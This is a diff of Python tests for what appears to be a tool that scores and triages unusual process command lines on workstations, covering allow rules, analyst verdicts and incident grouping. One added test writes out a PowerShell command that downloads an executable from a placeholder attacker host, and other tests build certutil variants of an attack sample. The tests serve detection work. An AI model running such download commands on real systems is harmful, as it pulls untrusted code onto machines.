@@ -151,13 +151,16 @@ def test_a_benign_script_does_not_clear_its_interpreter(site):
 
 
 def test_an_allow_rule_takes_only_its_command_out_of_the_score(site):
-    drop(site, 6, start(SCRIPT), start(SCRIPT, 2), start(ATTACK, 2))
+    by_a_task = [start(SCRIPT, desk, ParentImage=SYSTEM32 + "svchost.exe") for desk in (1, 2)]
+    drop(site, 6, *by_a_task, start(ATTACK, 2), start(SCRIPT.replace("emea", "apac"), 3))
     site.run(6)
     assert row_of(site, 6).score > 5
-    rule = cli("review", "allow", "command_line=*quarterly-export.ps1*", "--reason", "reports", "--until", "2100-01-01")
+    patterns = "command_line=*quarterly-export.ps1*", "parent=*\\svchost.exe"
+    rule = cli("review", "allow", *patterns, "--reason", "reports", "--until", "2100-01-01")
     assert rule.exit_code == 0, rule.output
     site.step(publishing.publish, 6)
-    assert row_of(site, 6).score < 0 and row_of(site, 6, host="ws2").rank == 1
+    assert "command" not in row_of(site, 6).evidence and row_of(site, 6, host="ws2").rank == 1
+    assert "command" in row_of(site, 6, host="ws3").evidence
 
 
 def test_a_renamed_program_is_known_by_its_original_name_or_its_hash(site):
@@ -179,6 +182,47 @@ def test_a_command_on_every_host_is_told_once_and_hides_no_other(site):
     assert claims.check_all(site)["shared_command"]
 
 
+def test_a_louder_shared_command_does_not_take_an_attack_into_its_incident_or_its_verdict(site):
+    milder = start("powershell.exe iwr http://evil.example/a -OutFile b.exe")
+    row = run(site, 6, *(start(ATTACK, desk) for desk in range(DESKS)), milder, verdict="malicious")
+    assert "with an unusual command line on ws1" in row.title and "encoded" not in row.explanation
+    assert run(site, 7, start(ATTACK)).carried is None
+    assert run(site, 8, milder).carried == "malicious"
+
+
+def test_more_hosts_neither_fold_a_command_nor_make_it_usual(site):
+    def scripts(hosts):
+        chance = random.Random(0)
+        names = ("".join(chance.choices("ghijklmnopq", k=8)) for _ in range(hosts))
+        return [start(f"powershell.exe -File C:\\Scripts\\{name}.ps1", desk) for desk, name in enumerate(names)]
+
+    drop(site, 6, *scripts(2))
+    site.run(6)
+    on_two = row_of(site, 6).evidence["signals"]["command"]
+    drop(site, 6, *scripts(9), *(start(ATTACK.replace("powershell", "certutil"), desk) for desk in range(9)))
+    site.finish(6)
+    assert row_of(site, 6).evidence["signals"]["command"] >= on_two
+    run(site, 7, start(ATTACK.replace("powershell", "certutil"), 11))
+    assert row_of(site, 7, "certutil.exe", "ws11").score > 10
+
+
+def test_a_benign_verdict_holds_only_under_the_parents_that_it_was_given_for(site):
+    run(site, 6, start(SCRIPT), verdict="benign")
+    assert run(site, 7, start(SCRIPT, ParentImage="C:\\Office\\winword.exe")).rank == 1
+
+
+def test_a_verdict_covers_a_late_command_only_once_it_is_given_anew(site):
+    drop(site, 6, start(SCRIPT))
+    site.run(6)
+    mark = "UPDATE review SET verdict = %(verdict)s WHERE id = %(id)s"
+    site.sql(mark, verdict="benign", id=row_of(site, 6).id)
+    drop(site, 6, start(SCRIPT), start(ATTACK))
+    site.finish(6)
+    assert run(site, 7, start(ATTACK)).rank == 1
+    site.sql(mark, verdict="malicious", id=row_of(site, 6).id)
+    assert run(site, 8, start(ATTACK)).carried == "malicious"
+
+
 def test_an_unmarked_attack_is_still_odd_on_its_second_day(site):
     run(site, 6, start(ATTACK))
     again = run(site, 7, start(ATTACK))
@@ -189,7 +233,8 @@ def test_a_model_without_commands_learns_them_without_a_flood(home, new_database
     site = trained(Site(home, new_database(migrated)), with_lines=False)
     for number in (6, 7, 8):
         run(site, number)
-    assert not site.sql("SELECT FROM review WHERE evidence -> 'signals' ? 'command'")
+    assert site.value("SELECT coalesce(max((evidence -> 'signals' -> 'command')::float), 0) FROM review") < 1
+    assert not site.sql("SELECT FROM incidents WHERE severity <> 'low'")
     row = run(site, 9, start(ATTACK))
     assert row.rank == 1 and "no host had run in the 3 days before" in row.explanation
 
